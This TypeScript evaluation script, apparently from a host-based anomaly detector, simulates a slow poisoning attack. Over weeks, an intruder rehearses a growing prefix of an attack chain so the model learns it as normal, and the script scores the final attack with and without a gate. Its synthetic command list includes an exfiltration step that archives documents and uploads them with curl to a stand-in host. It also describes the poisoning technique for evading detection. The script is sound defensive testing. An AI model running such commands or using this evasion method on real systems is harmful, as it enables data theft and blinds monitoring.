// Poisoning: an intruder repeats a growing prefix of an attack for weeks, so that the model learns it as normal.
import { DEFAULT_LEARNING } from '../../electron/agent/config/config.ts';
import type { PicketRecord } from '../../electron/protocol/events/record.ts';
import { DAY_MS, HOUR_MS } from '../../electron/common/time.ts';
import { printTable } from '../report.ts';
import { FIRST_DAY_TIME, createProcessChain, generateBenignDay, generateBenignDays } from './synthetic-days.ts';
import { replayEvents } from './replays.ts';

const BENIGN_DAY_COUNT = 10;
const ATTACK_COMMANDS = [
  'evince',
  'sh -c helper',
  'python3 -m helper',
  'tar czf bundle documents',
  'curl -T bundle https://far.invalid/in',
];

function createAttackEvents(day: number, hour: number, stepCount: number): PicketRecord[] {
  return createProcessChain(FIRST_DAY_TIME + day * DAY_MS + hour * HOUR_MS, ATTACK_COMMANDS.slice(0, stepCount + 1));
}

/** Scores the full attack with the anomaly detector. With `daysPerStep` 0 there is no poisoning. */
export function evaluatePoisoning(
  daysPerStep: number,
  isGateEnabled: boolean,
): { score: number; alertCount: number; hasNotified: boolean } {
  const poisoningDayCount = daysPerStep * (ATTACK_COMMANDS.length - 1);
  const poisonedDays = Array.from({ length: poisoningDayCount }, (_, dayOffset) => {
    const [day, stepCount] = [BENIGN_DAY_COUNT + dayOffset, 1 + Math.floor(dayOffset / daysPerStep)];
    const events = [
      ...generateBenignDay(day),
      ...[10.5, 12.5, 14.5].flatMap((hour) => createAttackEvents(day, hour, stepCount)),
    ];
    return events.sort((a, b) => a['@timestamp'].localeCompare(b['@timestamp']));
  });
  const attack = createAttackEvents(BENIGN_DAY_COUNT + poisoningDayCount, 10.5, ATTACK_COMMANDS.length);
  const results = replayEvents(
    [...generateBenignDays(0, BENIGN_DAY_COUNT), ...poisonedDays.flat(), ...attack],
    'no rules',
    DEFAULT_LEARNING,
    isGateEnabled,
  );
  const attackResults = results.slice(-attack.length);
  return {
    score: Math.max(...attackResults.map(({ score }) => score)),
    alertCount: attackResults.flatMap(({ alerts }) => alerts).length,
    hasNotified: results.some(({ alerts }) => alerts.some(({ picket }) => picket.notified)),
  };
}

export function reportPoisoning(): void {
  const formatCell = (daysPerStep: number, isGateEnabled: boolean): string => {
    const { score, alertCount, hasNotified } = evaluatePoisoning(daysPerStep, isGateEnabled);
    return `${score.toFixed(2)}, ${alertCount} alerts${hasNotified ? ', has notified' : ''}`;
  };
  printTable(
    'The highest score of a four-step attack, and its alerts, after rehearsals three times a day. No rules',
    [0, 1, 3, 7, 20, 40].map((daysPerStep) => ({
      'days for each step': daysPerStep || 'no rehearsal',
      'with the gate': formatCell(daysPerStep, true),
      without: formatCell(daysPerStep, false),
    })),
  );
}
